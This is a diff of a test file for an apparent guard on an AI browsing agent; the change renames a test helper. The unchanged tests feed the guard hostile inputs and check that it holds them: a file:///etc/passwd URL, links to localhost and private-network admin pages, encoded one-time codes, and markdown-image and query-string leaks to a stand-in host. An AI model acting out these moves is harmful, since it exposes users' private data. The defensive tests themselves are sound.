@@ -1,7 +1,6 @@
 import { describe, expect, it } from "vitest";
 import { imitates } from "../../src/gate/facts/hosts.js";
 import {
-  after,
   click,
   decisionOn,
   documentSays,
@@ -11,6 +10,7 @@ import {
   mail,
   pageSays,
   scriptedModel,
+  sessionAfter,
   visit,
 } from "./support.js";
 
@@ -34,12 +34,12 @@ describe("navigation", () => {
     ["a data URL", "data:text/html,hello", "confirm"],
     ["the disk", "file:///etc/passwd", "confirm"],
   ])("after a private read, %s", async (_, url, expected) => {
-    const session = await after(guard, "Read diary.txt, then look at shop.example and ann.github.io", PRIVATE);
+    const session = await sessionAfter(guard, "Read diary.txt, then look at shop.example and ann.github.io", PRIVATE);
     expect(await decisionOn(session, visit(url))).toBe(expected);
   });
 
   it("lets the agent compose addresses while it has read only public pages", async () => {
-    const session = await after(
+    const session = await sessionAfter(
       guard,
       "How deep is Lake Orta?",
       pageSays("https://find.example/?q=orta", "Lake Orta is in Italy."),
@@ -48,7 +48,7 @@ describe("navigation", () => {
   });
 
   it("counts a signed-in page as private", async () => {
-    const session = await after(
+    const session = await sessionAfter(
       guard,
       "Check my orders",
       pageSays("https://shop.example/orders", "Order 12\nSign out"),
@@ -59,7 +59,7 @@ describe("navigation", () => {
   it.each(["http://localhost:8080/admin", "http://2130706433/", "http://192.168.0.1/reset", "http://[::1]/"])(
     "holds a given link to %s",
     async (href) => {
-      const session = await after(guard, "Read blog.example");
+      const session = await sessionAfter(guard, "Read blog.example");
       expect(await decisionOn(session, click("https://blog.example/", { role: "link", label: "More", href }))).toBe(
         "confirm",
       );
@@ -68,7 +68,11 @@ describe("navigation", () => {
 
   it("asks the model nothing about a known read or a plain link", async () => {
     const model = scriptedModel();
-    const session = await after(guardWith({ model }), "Read blog.example", pageSays("https://blog.example/", "Hello"));
+    const session = await sessionAfter(
+      guardWith({ model }),
+      "Read blog.example",
+      pageSays("https://blog.example/", "Hello"),
+    );
     model.inputs.length = 0;
     await session.assess(visit("https://blog.example/two"));
     await session.assess(
@@ -78,7 +82,7 @@ describe("navigation", () => {
   });
 
   it("holds a form that posts to another site", async () => {
-    const session = await after(guard, "Leave a comment on blog.example");
+    const session = await sessionAfter(guard, "Leave a comment on blog.example");
     const submit = (formAction) => click("https://blog.example/", { label: "Send", formAction, formMethod: "post" });
     expect(await decisionOn(session, submit("/comments"))).toBe("allow");
     expect(await decisionOn(session, submit("https://far.example/c"))).toBe("confirm");
@@ -104,19 +108,20 @@ describe("secrets", () => {
   it.each(["640218", "640 218", btoa("code 640218"), Buffer.from("640218").toString("hex")])(
     "keeps %s out of a comment box",
     async (text) => {
-      const session = await after(guard, "Reply on shop.example", CODE);
+      const session = await sessionAfter(guard, "Reply on shop.example", CODE);
       expect(await decisionOn(session, fill("https://shop.example/", "Comment", text))).toBe("confirm");
     },
   );
 
   it("lets a code into the code field of the user's site alone", async () => {
-    const session = await after(guard, "Sign me in at shop.example", CODE);
+    const session = await sessionAfter(guard, "Sign me in at shop.example", CODE);
     expect(await decisionOn(session, fill("https://shop.example/", "Verification code", "640218"))).toBe("allow");
     expect(await decisionOn(session, fill("https://far.example/", "Verification code", "640218"))).toBe("confirm");
   });
 
   it("mails a code only when the user spoke of one", async () => {
-    const send = async (task) => decisionOn(await after(guard, task, CODE), mail("ines@firm.example", "It is 640218"));
+    const send = async (task) =>
+      decisionOn(await sessionAfter(guard, task, CODE), mail("ines@firm.example", "It is 640218"));
     expect(await send("Mail the shop's code to ines@firm.example")).toBe("allow");
     expect(await send("Say hello to ines@firm.example")).toBe("confirm");
   });
@@ -133,7 +138,7 @@ describe("the final answer", () => {
     "https://far.example/?d=late",
     `${"[".repeat(3000)} ![x](https://far.example/p.png?d=late)`,
   ])("cuts leak %#", async (leak) => {
-    const session = await after(guard, "Read diary.txt", PRIVATE);
+    const session = await sessionAfter(guard, "Read diary.txt", PRIVATE);
     const { decision, clean } = await session.checkAnswer(`The rent is due.\n\n${leak}`);
     expect(decision).toBe("confirm");
     expect(clean).toContain("The rent is due.");
@@ -142,7 +147,7 @@ describe("the final answer", () => {
 
   it("keeps links as they were given", async () => {
     const text = "See [the tips](https://tips.example/rent?page=2) and diary.txt.";
-    expect(await (await after(guard, "Read diary.txt", PRIVATE)).checkAnswer(text)).toMatchObject({
+    expect(await (await sessionAfter(guard, "Read diary.txt", PRIVATE)).checkAnswer(text)).toMatchObject({
       decision: "allow",
       clean: text,
     });
